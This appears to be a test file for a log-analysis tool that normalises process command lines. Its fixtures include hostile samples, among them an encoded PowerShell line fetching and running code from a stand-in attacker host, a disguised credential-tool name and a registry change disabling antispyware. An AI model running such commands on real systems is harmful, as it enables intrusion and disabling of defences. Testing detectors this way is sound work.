from base64 import b64encode

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from crosshunt.readers.hostlogs.names import LONGEST_NAME, decoded_text, domain_name, exec_names


def encoded(script):
    return "powershell.exe -enc " + b64encode(script.encode("utf-16-le")).decode()


@pytest.mark.parametrize(
    ("today", "tomorrow"),
    [
        (r'"C:\Users\ann\app.exe" --parent 4312', r"c:\users\bob\APP.EXE --parent 77"),
        (
            "a.exe /id:{AB8902B4-09CA-4BB6-B78D-A8F59079A8D5}",
            "a.exe /id:{3eb3c877-1f16-487c-9050-104dbcd66683}",
        ),
        (r"cmd.exe /c C:\Windows\Temp\tmp9A1C.bat", r"cmd.exe /c %WINDIR%\Temp\tmpFFAB.bat"),
        (r"C:\App\120.0.6099.110\a.exe 0x864", r"C:\App\121.0.6167.85\a.exe 0x3c"),
        (r"C:\App\4.18.131.5\a.exe", r"C:\App\4.18.200.7\a.exe"),
        ("a.exe -cv:zi+ctwy+9U2qsMeD.2", "a.exe -cv:qBYt2hpQV0OmJPMg.2"),
        (
            "/bin/rm /tmp/tmp.XkQzLwPbRa backup-2024-01-05.tar",
            "/bin/rm /tmp/tmp.aaBcDeFgHi backup-2024-02-06.tar",
        ),
        (f"/bin/runc start {'3f9a' * 16}", f"/bin/runc start {'b07c' * 16}"),
        (encoded("Get-Process -Id 4312 | ConvertTo-Json"), encoded("Get-Process -Id 998 | ConvertTo-Json")),
    ],
)
def test_what_changes_between_runs_is_masked(today, tomorrow):
    assert exec_names(None, today) == exec_names(None, tomorrow)


@pytest.mark.parametrize(
    ("cleared", "other"),
    [
        (encoded("Get-CimInstance Win32_OperatingSystem"), encoded("IEX (iwr http://evil.example/stage)")),
        (encoded("whoami"), encoded("ipconf")),
        (encoded("whoami").replace(" -enc ", " -enc:"), encoded("ipconf").replace(" -enc ", " -enc:")),
        (r"powershell.exe -File C:\Scripts\backup.ps1", r"powershell.exe -File C:\Users\Public\backup.ps1"),
        ("curl http://10.0.0.5/a", "curl http://203.0.113.66/a"),
        (r"net.exe use \\10.0.0.15\c$", r"net.exe use \\10.0.0.99\c$"),
        (r"C:\Windows\System32\svchost.exe", r"C:\Users\ann\svchost.exe"),
        (r"C:\Temp\setup7z.exe", r"C:\Temp\mimi4k.exe"),
        ("reg.exe add key /v DisableAntiSpyware /d 0", "reg.exe add key /v DisableAntiSpyware /d 1"),
        ("/bin/chmod -R x", "/bin/chmod -r x"),
        (f"cmd.exe /c {'echo a & ' * 100}dir", f"cmd.exe /c {'echo a & ' * 100}del"),
    ],
)
def test_clearing_one_command_does_not_clear_another(cleared, other):
    assert exec_names(None, cleared) != exec_names(None, other)


def test_the_program_comes_from_its_path_not_from_the_command():
    path = r"C:\Program Files\A\b.exe"
    for command in (f'"{path}" -x', f"{path} -x", "b -x"):
        assert exec_names(path, command) == [r"\program files\a\b.exe", r"\program files\a\b.exe -x"]


def test_domains_lose_their_made_up_labels():
    assert domain_name("x9.r4.Edge12.Example.com.") == "edge#.example.com"


def test_only_text_is_decoded():
    assert decoded_text(encoded("Get-Date | Out-Null")) == "Get-Date | Out-Null"
    assert decoded_text("powershell.exe -ExecutionPolicyUnrestricted") is None


@given(st.none() | st.text(), st.text("aZ09 \"'\\/.:=+-\n\0é", max_size=400))
@settings(max_examples=60, derandomize=True, deadline=None)
def test_any_text_gives_short_names(program, command_line):
    assert all(len(name) <= LONGEST_NAME for name in exec_names(program, command_line))


def test_stored_verdicts_keep_their_names():
    command = r'a.exe  "C:\Users\ann lee\x 12" \10.0.0.1 \\10.0.0.1 %WINDIR%\Temp\tmp9A1C.bat  --id=0x1f'
    assert exec_names(r"C:\App\1.2.3\a.exe", command) == [
        r"\app\#\a.exe",
        r"\app\#\a.exe \users\*\x # \# \\10.0.0.1 \windows\temp\*.bat --id=#",
    ]
